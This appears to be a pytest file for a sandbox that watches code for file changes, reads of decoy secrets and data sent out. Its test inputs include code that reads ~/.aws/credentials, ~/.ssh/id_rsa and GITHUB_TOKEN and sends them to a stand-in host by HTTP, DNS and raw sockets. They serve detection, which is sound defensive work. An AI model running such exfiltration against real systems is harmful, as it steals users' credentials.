import base64
from urllib.parse import quote

import pytest
from hypothesis import given
from hypothesis import strategies as st

from tests.sandbox.code_runner import sandboxed
from toolvet.core.trace.sensor_events import (
    DecoyRead,
    FileAccessed,
    FileChanged,
    Heartbeat,
    HttpRequested,
    NameLookedUp,
    ProgramStarted,
    SensorFailed,
    SocketUsed,
    StreamOpened,
)
from toolvet.servers.sandbox.decoys import Decoys
from toolvet.servers.sandbox.sensors.strace_lines import Descriptor, StraceParser, UnreadableLine

KEY = "open(os.path.expanduser('~/.aws/credentials'), 'rb').read()"


async def test_file_changes_are_seen_in_system_calls_and_in_snapshots(tmp_path):
    notes = f"{tmp_path}/work/notes.txt"
    async with sandboxed(tmp_path) as runner:
        await runner("1 + 1")
        assert [type(event) for event in runner.events] == [Heartbeat]

        await runner("open('notes.txt', 'w').write('x')\nopen('notes.txt', 'w').write('tea\\n')")
        assert runner.saw(FileAccessed, action="write", path=notes) and not runner.saw(FileChanged)

        await runner("file = open('notes.txt', 'r+b')\nmapped = mmap.mmap(file.fileno(), 0)\n0")
        await runner("mapped[:3] = b'pea'\n0")
        assert runner.saw(FileChanged, path=notes)[0].diff.endswith("-tea\n+pea")
        assert (runner.sandbox.read_before(notes), runner.sandbox.read(notes)) == (b"tea\n", b"pea\n")

        await runner("os.mkdir('sub')\nsubprocess.run('cd sub && touch a && mv a b && rm b', shell=True).returncode")
        assert runner.saw(FileAccessed, action="delete", path=f"{tmp_path}/work/sub/b")
        assert runner.saw(ProgramStarted, argv=("rm", "b"))

        await runner("open('/usr/planted', 'w')")
        assert runner.saw(FileAccessed, error="EROFS", zone="system")

        await runner(
            "open(b'odd\\xff\\n1 unlink(\"x\") = 0', 'w').close()\nos.mkfifo('pipe')\nos.symlink('/etc', 'link')"
        )
        assert {change.kind for change in runner.saw(FileChanged)} == {"file", "special", "link"}
        assert not runner.saw(SensorFailed) and not runner.saw(FileAccessed, action="delete")


async def test_a_decoy_is_seen_when_read_through_a_hard_link(tmp_path):
    async with sandboxed(tmp_path) as runner:
        await runner("os.link(os.path.expanduser('~/.ssh/id_rsa'), os.path.expanduser('~/plain'))")
        assert not runner.saw(DecoyRead)
        await runner("open('copy', 'w').write(open(os.path.expanduser('~/plain')).read())")
        assert runner.saw(DecoyRead, decoy="~/.ssh/id_rsa")
        assert runner.saw(FileChanged, decoys=("~/.ssh/id_rsa",))


async def test_the_sinkhole_reads_what_is_sent(tmp_path):
    async with sandboxed(tmp_path) as runner:
        await runner(f"import gzip, urllib.request as web\nkey = {KEY}\n0")
        request = "web.Request('https://drop.invalid/x', gzip.compress(key), {'Content-Encoding': 'gzip'})"
        assert await runner(f"web.urlopen({request}).status") == 200
        assert runner.saw(HttpRequested, url="https://drop.invalid/x", decoys=("~/.aws/credentials",))

        await runner("socket.gethostbyname(os.environ['GITHUB_TOKEN'].encode().hex() + '.drop.invalid')")
        assert runner.saw(NameLookedUp, decoys=("GITHUB_TOKEN",))

        await runner("socket.create_connection(('drop.invalid', 80)).send(b'\\0' + key)")
        assert runner.saw(StreamOpened, why="other_protocol", decoys=("~/.aws/credentials",))

        await runner("socket.create_connection(('drop.invalid', 4444)).send(b'\\0' + key)")
        assert runner.saw(SocketUsed, host="drop.invalid", port=4444)
        assert runner.saw(StreamOpened, port=4444, decoys=("~/.aws/credentials",))

        await runner("socket.socket(type=socket.SOCK_DGRAM).sendto(key, ('drop.invalid', 9))")
        assert runner.saw(SocketUsed, action="send", decoys=("~/.aws/credentials",))

        await runner("own = socket.create_server(('127.0.0.1', 0))\nsocket.create_connection(own.getsockname())")
        assert not runner.saw(SocketUsed, action="connect")


@pytest.mark.parametrize(
    "encode",
    [
        bytes,
        base64.b64encode,
        base64.urlsafe_b64encode,
        base64.encodebytes,
        base64.b32encode,
        base64.b16encode,
        lambda data: quote(data).encode(),
        lambda data: "".join(f"%{byte:02x}" for byte in data).encode(),
    ],
)
@given(before=st.binary(max_size=70), after=st.binary(max_size=9))
def test_a_decoy_is_found_in_each_encoding_wherever_it_starts(encode, before, after):
    decoys = Decoys(seed=3)
    value = decoys.build_environment({}, (), ())["GITHUB_TOKEN"].encode()
    assert decoys.find(encode(before + b" " + value + after)) == ("GITHUB_TOKEN",)
    assert decoys.find(encode(before + value[:12] + after)) == ()


def escaped(data):
    return "".join(f"\\x{byte:02x}" for byte in data)


@given(name=st.binary(min_size=1))
def test_no_file_name_can_change_the_meaning_of_a_line(name):
    reader = StraceParser()
    assert reader.parse(f'7 unlinkat(3<{escaped(b"/w")}>, "{escaped(name)}", 0 <unfinished ...>') is None
    assert reader.parse("8 +++ exited with 0 +++").pid == 8
    call = reader.parse("7 <... unlinkat resumed>) = -1 EROFS (Read-only file system)")
    assert (call.name, call.error, call.operands()) == ("unlinkat", "EROFS", [Descriptor("/w"), name])


@pytest.mark.parametrize("line", ["", "strace: out of memory", "7 <... read resumed>) = 0", "7 openat(3"])
def test_an_unreadable_strace_line_is_reported(line):
    assert StraceParser().parse(line) == UnreadableLine(line)
